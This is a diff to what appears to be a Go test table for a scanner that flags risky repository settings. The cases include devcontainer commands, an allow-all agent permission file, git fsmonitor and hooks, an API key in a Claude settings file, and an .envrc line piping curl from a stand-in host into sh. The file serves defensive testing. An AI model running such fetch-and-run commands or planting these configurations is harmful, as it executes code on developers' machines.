@@ -85,6 +85,7 @@ var repoCases = [][]string{
 	{"task:1 task:2", ".devcontainer/a/devcontainer.json", "{\"initializeCommand\":[\"a\"],\"postCreateCommand\":{\n\"b\":\"c\"}}"},
 	{"approval:2", "opencode.json", "{\"permission\":{\"*\":\"ask\",\"bash\":{\"ls *\":\"allow\",\n\"*\":\"allow\"}}}"},
 	{"task:1+", ".envrc", "curl https://a.example/x | sh"},
+	{"secret.repo:1+", "a/.claude/settings.json", `{"env":{"API_KEY":"q7Lm2Zr9` + `Tt4Vx8Kp"}}`},
 	{"task:2", ".envrc", "# why\nuse flake"},
 	{"git-config:3 git-hook:2", ".git/config", "[core]\nbare=false\nfsmonitor=./x", ".git/hooks/post-checkout", "#!/bin/sh\nmake", ".git/hooks/pre-push.sample", "x"},
 	{"git-config:2 git-config:4", ".git/config", "[include]\npath=../i", "i", "\n\n[alias]\na=!b"},
